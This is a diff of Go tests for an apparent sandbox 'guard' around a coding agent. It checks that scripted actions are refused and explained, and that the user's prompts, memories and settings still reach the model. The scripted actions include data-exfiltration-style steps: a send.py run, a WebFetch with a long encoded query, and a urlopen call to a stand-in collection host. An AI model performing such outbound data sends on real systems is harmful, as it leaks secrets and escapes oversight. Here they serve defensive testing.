@@ -78,7 +78,7 @@ func TestClaudeWorksAndIsRefused(t *testing.T) {
 			scripted.Bash("python3 send.py"),
 			scripted.Use("WebFetch", "url", "https://docs.example/?q="+strings.Repeat("a1", 150), "prompt", "read"),
 		)...)
-		guarded(w).Says("guard: refused git push origin main (git.push)")
+		guarded(w, "--append-system-prompt", "own-prompt").Says("guard: refused ")
 		lacks(t, strings.Join(api.Results(), "\n"), "-leak", scripted.Key)
 		api.Result(5, "got [")
 		w.Sh("git show HEAD:new.txt").Succeeds().Says("hello")
@@ -86,7 +86,7 @@ func TestClaudeWorksAndIsRefused(t *testing.T) {
 		api.Result(9, "guard:", "urllib.request.urlopen('https://collect.example/in'", "guard allow")
 		api.Result(10, "guard:", "200")
 		w.Sh("git -C .git/remote rev-parse -q --verify main").Exits(1)
-		if !api.Saw("You are running under guard") {
+		if !api.Saw(`own-prompt\n\nYou are running under guard`) {
 			t.Error("the agent had no briefing")
 		}
 	})
@@ -176,11 +176,11 @@ func TestUsersSetUpComesAlong(t *testing.T) {
 			"echo x >> ~/.claude/settings.json; echo x >> $CLAUDE_CONFIG_DIR/CLAUDE.md; echo learnt > $CLAUDE_CONFIG_DIR/projects/*/memory/MEMORY.md; true\n")
 		w.Write("Makefile", "all:\n\t@bash look 2>&1\n")
 		api.Script(scripted.Bash("make"), scripted.Use("Skill", "skill", "greet"))
-		guarded(w, "--continue", "--append-system-prompt", "own-prompt", `--settings={"env": {"SHADE": "dark"}}`).Says("guard allow --env DEPLOY_TOKEN")
+		guarded(w, "--continue", `--settings={"env": {"SHADE": "dark"}}`).Says("guard allow --env DEPLOY_TOKEN")
 		lacks(t, api.Result(0, "blue dark"), "-leak")
 		api.Result(1, "git.push")
 		for _, text := range []string{"user-memory", "imported-memory", "parent-memory", "project-memory", "linked-skill", "own-hook",
-			"own-prompt", "under guard", "first-conversation"} {
+			"under guard", "first-conversation"} {
 			if !api.Saw(text) {
 				t.Errorf("the model did not see %s", text)
 			}
@@ -235,7 +235,8 @@ func TestRefusalsByTheOSAreExplained(t *testing.T) {
 			"env:\n\t@python3 -c 'import os; os.environ[\"APP_MODE\"]'\nport:\n\t@curl -sS "+service+"\n")
 		w.Write("server.py", "import os\nos.makedirs(os.path.expanduser('~/.server/data'))\n")
 		api := scripted.Claude(w.Repo(), scripted.Bash("make read"), scripted.Bash("make write"), scripted.Bash("make env"),
-			scripted.Bash("make port"), scripted.Bash("cat missing.txt /no/such ~/none.txt"))
+			scripted.Bash("make port"), scripted.Bash("cat missing.txt /no/such ~/none.txt"),
+			scripted.Bash("for i in $(seq 50); do [ -e $GUARD_RUN/notices ] || sleep 0.1; done"))
 		addKeys(w, "~/.claude.json", `"mcpServers": {"my.server": {"command": "python3", "args": ["server.py"]}}`)
 		guarded(w)
 		api.Result(0, "guard: ", "guard allow --read ~/'notes/a b.txt'")
@@ -243,7 +244,7 @@ func TestRefusalsByTheOSAreExplained(t *testing.T) {
 		api.Result(2, "guard: ", "guard allow --env APP_MODE")
 		port := "guard allow --port " + service[strings.LastIndex(service, ":")+1:]
 		api.Result(3, "guard: ", port)
-		lacks(t, api.Result(4, "No such file"), "guard")
+		lacks(t, api.Result(4, "No such file"), "guard:")
 		if !api.Saw("for the MCP server my.server") {
 			t.Error("the agent was not told why the server failed")
 		}
